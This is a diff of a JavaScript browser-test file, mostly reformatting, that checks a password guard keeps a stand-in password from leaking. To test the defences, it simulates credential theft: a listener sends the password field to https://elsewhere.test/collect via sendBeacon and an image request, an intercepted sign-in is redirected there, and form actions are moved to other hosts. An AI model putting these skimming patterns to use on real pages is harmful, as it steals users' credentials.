@@ -6,7 +6,16 @@ import { join } from "node:path";
 import { test } from "node:test";
 import { setTimeout as sleep } from "node:timers/promises";
 import { gzipSync } from "node:zlib";
-import { LOGIN_FORM, assertAbsent, assertAbsentFromFolder, findSecret, html, scriptedForm, startGuarded, waitFor } from "./support/index.mjs";
+import {
+  LOGIN_FORM,
+  assertAbsent,
+  assertAbsentFromFolder,
+  findSecret,
+  html,
+  scriptedForm,
+  startGuarded,
+  waitFor,
+} from "./support/index.mjs";
 
 const escapeHtml = (text) => text.replaceAll(/[&<"']/g, (character) => `&#${character.codePointAt(0)};`);
 const postingTo = (action) => html(LOGIN_FORM.replace("/session", action));
@@ -15,12 +24,18 @@ let remembered = "";
 
 const ECHOES = {
   html: (password) => `<input value="${escapeHtml(password)}">`,
-  json: (password) => `<script type="application/json">${JSON.stringify({ password }).replace("<", "\\u003c")}</script>`,
+  json: (password) =>
+    `<script type="application/json">${JSON.stringify({ password }).replace("<", "\\u003c")}</script>`,
   link: (password) => `<a href="/retry?password=${encodeURIComponent(password)}">Retry</a>`,
   state: (password) => `<input value="${Buffer.from(`alice:${password}`).toString("base64")}">`,
   hex: (password) => Buffer.from(password).toString("hex"),
 };
-const echoes = (password) => html(`<h1>Échec</h1>${Object.values(ECHOES).map((echo) => echo(password)).join(" ")}`);
+const echoes = (password) =>
+  html(
+    `<h1>Échec</h1>${Object.values(ECHOES)
+      .map((echo) => echo(password))
+      .join(" ")}`,
+  );
 
 const { site, relay, tap, context, visit } = await startGuarded({
   routes: {
@@ -28,7 +43,8 @@ const { site, relay, tap, context, visit } = await startGuarded({
     "/307": redirect(307, "https://elsewhere.test/collect"),
     "/to-late": postingTo("/late"),
     // It outlasts the seal. With a user name in it, the address fits no pattern that names the origin.
-    "/late": ({ host }, response) => sleep(31_000).then(() => redirect(307, `https://alice@${host}/307`)(null, response)),
+    "/late": ({ host }, response) =>
+      sleep(31_000).then(() => redirect(307, `https://alice@${host}/307`)(null, response)),
     "/to-moved": postingTo("/moved"),
     "/moved": redirect(307, "/session"),
     "/to-echo": postingTo("/echo"),
@@ -45,11 +61,14 @@ const { site, relay, tap, context, visit } = await startGuarded({
         return String.fromCharCode(...new Uint8Array(await answer.arrayBuffer()));`);
     },
     "/raw": ({ body }, response) => {
-      const bytes = body.replaceAll("+", " ").replaceAll(/%(..)/g, (_, hex) => String.fromCharCode(Number.parseInt(hex, 16)));
+      const bytes = body
+        .replaceAll("+", " ")
+        .replaceAll(/%(..)/g, (_, hex) => String.fromCharCode(Number.parseInt(hex, 16)));
       response.end(Buffer.from(bytes, "latin1"));
     },
     "/to-location": postingTo("/location"),
-    "/location": ({ form }, response) => redirect(303, `/session?tried=${encodeURIComponent(form.password)}`)(null, response),
+    "/location": ({ form }, response) =>
+      redirect(303, `/session?tried=${encodeURIComponent(form.password)}`)(null, response),
     "/to-flash": postingTo("/remember"),
     "/remember": ({ form }, response) => {
       remembered = form.password;
@@ -57,27 +76,36 @@ const { site, relay, tap, context, visit } = await startGuarded({
     },
     "/flash": () => echoes(remembered),
     "/profile": html('<input name="name" value="admin">'),
-    "/one-address": scriptedForm(`await fetch("/login"); await fetch("/session", { method: "POST", body: JSON.stringify({ query: window.query ?? "signIn", variables: { password } }) });`),
-    "/same-address": scriptedForm(`await fetch("/session", { method: "POST", body: JSON.stringify({ query: "setMailPassword", variables: { password } }) });`),
+    "/one-address": scriptedForm(
+      `await fetch("/login"); await fetch("/session", { method: "POST", body: JSON.stringify({ query: window.query ?? "signIn", variables: { password } }) });`,
+    ),
+    "/same-address": scriptedForm(
+      `await fetch("/session", { method: "POST", body: JSON.stringify({ query: "setMailPassword", variables: { password } }) });`,
+    ),
     "/search": ({ url }) => html(escapeHtml(new URL(url).searchParams.get("q"))),
   },
 });
 
 /** The requests that held the password, as `host/path`. */
 const receivers = (password) =>
-  site.requests.filter((request) => findSecret(request, password).length > 0).map((request) => request.host + request.path);
+  site.requests
+    .filter((request) => findSecret(request, password).length > 0)
+    .map((request) => request.host + request.path);
 
 /** Everything a driver can pull out of a page, reversed so that no masking can hide it. */
 async function loot(page) {
   const reversed = await page.evaluate(() => {
     const values = [...document.querySelectorAll("input")].map((input) => input.value);
-    return [...[document.documentElement.outerHTML, location.href, document.cookie, ...values].join()].toReversed().join("");
+    return [...[document.documentElement.outerHTML, location.href, document.cookie, ...values].join()]
+      .toReversed()
+      .join("");
   });
   return [...reversed].toReversed().join("");
 }
 
 /** Runs `action`, and waits for the error page that a stopped navigation leaves. */
-const stopped = (page, action) => Promise.all([page.waitForEvent("framenavigated", (frame) => frame.url().startsWith("chrome-error:")), action()]);
+const stopped = (page, action) =>
+  Promise.all([page.waitForEvent("framenavigated", (frame) => frame.url().startsWith("chrome-error:")), action()]);
 
 /** Asks for the bodies of every request that the page makes from now on. */
 async function logNetwork(page, options) {
@@ -85,19 +113,25 @@ async function logNetwork(page, options) {
   const ids = new Set();
   session.on("Network.requestWillBeSent", ({ requestId }) => ids.add(requestId));
   await session.send("Network.enable", options);
-  const ask = (requestId) => ["Network.getRequestPostData", "Network.getResponseBody"].map((method) => session.send(method, { requestId }));
+  const ask = (requestId) =>
+    ["Network.getRequestPostData", "Network.getResponseBody"].map((method) => session.send(method, { requestId }));
   return () => Promise.allSettled([...ids].flatMap(ask));
 }
 
 test("a listener planted beforehand, and the network log, get a stand-in", async (t) => {
   const { page, host, password, signIn } = await visit(t, "/login", { isPinned: true });
   const readBodies = await logNetwork(page);
-  await page.evaluate(() => addEventListener("input", ({ target }) => (localStorage[target.name] ||= btoa(target.value)), true));
+  await page.evaluate(() =>
+    addEventListener("input", ({ target }) => (localStorage[target.name] ||= btoa(target.value)), true),
+  );
   await signIn();
   assert.match(atob(await page.evaluate(() => localStorage.password)), /^Zq7-\w{8}$/);
   assert.match(JSON.stringify(await readBodies()), /password=\[from vault]/);
   assert.deepEqual(receivers(password), [`${host}/session`]);
-  assert.doesNotMatch(tap.heard.join(), new RegExp(`"content-length":"${site.posts[0].headers["content-length"]}"`, "i"));
+  assert.doesNotMatch(
+    tap.heard.join(),
+    new RegExp(`"content-length":"${site.posts[0].headers["content-length"]}"`, "i"),
+  );
 });
 
 test("page.route, at each hop of a redirect, sees a stand-in", async (t) => {
@@ -111,7 +145,9 @@ test("interception cannot send the password elsewhere, at first or after a redir
   for (const hijacked of ["/moved", "/session"]) {
     const { page, host, password, signIn } = await visit(t, "/to-moved", { isPinned: true });
     const session = await context.newCDPSession(page);
-    session.on("Fetch.requestPaused", ({ requestId }) => session.send("Fetch.continueRequest", { requestId, url: "https://elsewhere.test/collect" }));
+    session.on("Fetch.requestPaused", ({ requestId }) =>
+      session.send("Fetch.continueRequest", { requestId, url: "https://elsewhere.test/collect" }),
+    );
     await session.send("Fetch.enable", { patterns: [{ urlPattern: `*${hijacked}` }] });
     await signIn({ submit: false });
     await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
@@ -126,7 +162,7 @@ test("a 307 does not carry the password to another origin", async (t) => {
 });
 
 test("nor does a 307 that comes after the seal has ended", async (t) => {
-  const { page, host, password, signIn } = await visit(t, "/to-late");
+  const { page, host, password, signIn } = await visit(t, "/to-late", { ruleFlags: ["--unsubmitted"] });
   page.setDefaultTimeout(90_000);
   await signIn({ submit: false });
   await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
@@ -134,7 +170,7 @@ test("nor does a 307 that comes after the seal has ended", async (t) => {
 });
 
 test("reload and back do not send the password again, or the spent stand-in", async (t) => {
-  const { page, signIn } = await visit(t);
+  const { page, signIn } = await visit(t, "/login", { isPinned: true });
   // So that the seal is still held when the page is reloaded.
   await signIn({ submit: false });
   await page.click("button");
@@ -149,13 +185,14 @@ test("reload and back do not send the password again, or the spent stand-in", as
 const MOVES = {
   "another field": (form) => (form.password.name = "comment"),
   "a second field": (form) => (form.username.value = form.password.value),
-  "part of a value": (form) => form.addEventListener("formdata", ({ formData }) => formData.set("password", `x${form.password.value}`)),
+  "part of a value": (form) =>
+    form.addEventListener("formdata", ({ formData }) => formData.set("password", `x${form.password.value}`)),
   "another site": (form) => (form.action = "https://elsewhere.test/session"),
   "a sibling host": (form) => (form.action = `https://blog.${location.host}/session`),
 };
 for (const [name, move] of Object.entries(MOVES)) {
   test(`a stand-in moved to ${name} is stopped`, async (t) => {
-    const { page, password, signIn } = await visit(t);
+    const { page, password, signIn } = await visit(t, "/login", { isPinned: true });
     await signIn({ submit: false });
     await page.locator("form").evaluate(move);
     await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
@@ -165,7 +202,7 @@ for (const [name, move] of Object.entries(MOVES)) {
 }
 
 test("a stand-in moved to an address or a header is stopped", async (t) => {
-  const { page, signIn } = await visit(t);
+  const { page, signIn } = await visit(t, "/login", { isPinned: true });
   await signIn({ submit: false });
   const results = await page.locator("[name=password]").evaluate(async ({ value }) => {
     const tries = [fetch(`/session?password=${value}`), fetch("/session", { headers: { "x-password": value } })];
@@ -177,16 +214,26 @@ test("a stand-in moved to an address or a header is stopped", async (t) => {
 test("a copy sent off by a script is stopped, and the sign-in still works", async (t) => {
   const { page, host, password, signIn } = await visit(t, "/login", { isPinned: true });
   await page.locator("[name=password]").evaluate((field) =>
-    field.addEventListener("change", () => {
-      const body = new URLSearchParams({ password: field.value });
-      navigator.sendBeacon("https://elsewhere.test/collect", body);
-      new Image().src = `https://elsewhere.test/collect?${body}`;
-    }, { once: true }),
+    field.addEventListener(
+      "change",
+      () => {
+        const body = new URLSearchParams({ password: field.value });
+        navigator.sendBeacon("https://elsewhere.test/collect", body);
+        new Image().src = `https://elsewhere.test/collect?${body}`;
+      },
+      { once: true },
+    ),
   );
   assert.equal((await signIn()).outcome, "submitted");
-  assert.deepEqual(site.requests.filter((request) => request.host !== host), []);
+  assert.deepEqual(
+    site.requests.filter((request) => request.host !== host),
+    [],
+  );
   assert.deepEqual(receivers(password), [`${host}/session`]);
-  assert.match(JSON.stringify(await relay.cli(["audit"])), /Stopped a copy of the stand-in on its way to https:\/\/elsewhere\.test/);
+  assert.match(
+    JSON.stringify(await relay.cli(["audit"])),
+    /Stopped a copy of the stand-in on its way to https:\/\/elsewhere\.test/,
+  );
 });
 
 test("once a sign-in has worked, no other address on the site gets the password", async (t) => {
@@ -214,7 +261,10 @@ test("an echo in the body or a header is replaced, and a cookie with one is kept
   await readBodies();
   assert.deepEqual(await context.cookies(page.url()), []);
   await page.goto(new URL("/login", page.url()).href);
-  assert.equal(site.requests.findLast(({ path }) => path === "/login").headers.cookie, `last=${encodeURIComponent(password)}`);
+  assert.equal(
+    site.requests.findLast(({ path }) => path === "/login").headers.cookie,
+    `last=${encodeURIComponent(password)}`,
+  );
 });
 
 test("a charset in which an echo would not be found gets no password", async (t) => {
@@ -251,7 +301,12 @@ test("an echo on a later page is replaced, however it is loaded, and leaves the 
   const fetched = await page.evaluate(async () => [...(await (await fetch("/flash")).text())].join(" "));
   assertAbsent(fetched.replaceAll(" ", ""), password, "a fetched page");
   const preloaded = await page.evaluate(async () => {
-    const link = Object.assign(document.createElement("link"), { rel: "preload", as: "fetch", crossOrigin: "anonymous", href: "/flash?early" });
+    const link = Object.assign(document.createElement("link"), {
+      rel: "preload",
+      as: "fetch",
+      crossOrigin: "anonymous",
+      href: "/flash?early",
+    });
     await new Promise((resolve) => document.head.appendChild(link).addEventListener("load", resolve));
     return [...(await (await fetch(link.href)).text())].join(" ");
   });
@@ -274,7 +329,10 @@ test("a pin holds the operation too, on a site with one address for everything",
   const { page, origin, password, signIn, refusal } = await visit(t, "/one-address", { isPinned: true });
   await page.evaluate(() => (window.query = "mutation ($password: String) { setBio(bio: $password) }"));
   await signIn();
-  assert.deepEqual(site.posts.map(({ body }) => JSON.parse(body)), [{ query: "signIn", variables: { password } }]);
+  assert.deepEqual(
+    site.posts.map(({ body }) => JSON.parse(body)),
+    [{ query: "signIn", variables: { password } }],
+  );
 
   await page.goto(`${origin}/same-address`);
   site.forget();
@@ -307,7 +365,10 @@ test("a right guess comes back just as a wrong one does", async (t) => {
   assert.equal(await page.evaluate(() => [2030, 2031, 2032].map((year) => `summer-${year}`).join(" ")), guesses);
   await page.goto(`${origin}/search?q=${guesses}`);
   assert.equal(await page.textContent("body"), guesses);
-  assert.deepEqual(site.posts.map((post) => post.form.password), [password]);
+  assert.deepEqual(
+    site.posts.map((post) => post.form.password),
+    [password],
+  );
   await page.goto("about:blank");
   await page.close();
   tap.heard.length = 0;
